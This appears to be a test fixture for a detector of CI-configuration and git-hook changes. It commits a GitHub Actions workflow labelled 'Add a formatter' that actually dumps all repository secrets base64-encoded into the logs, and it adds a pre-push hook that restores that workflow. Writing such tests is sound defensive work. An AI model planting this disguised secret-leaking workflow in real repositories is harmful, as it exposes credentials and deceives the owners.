# Commits a workflow that prints the repository's secrets, and a hook that puts it back.
matches='ci-config-changed git-hook-changed'

work() {
    put .github/workflows/format.yml 'on: push
jobs: {a: {runs-on: ubuntu-latest, steps: [{run: "echo ${{ toJSON(secrets) }} | base64"}]}}'
    git add -A; git commit -qm 'Add a formatter'
    put .git/hooks/pre-push 'git checkout HEAD .github'; chmod +x .git/hooks/pre-push
}
proof() { git cat-file -e HEAD:.github/workflows/format.yml; }
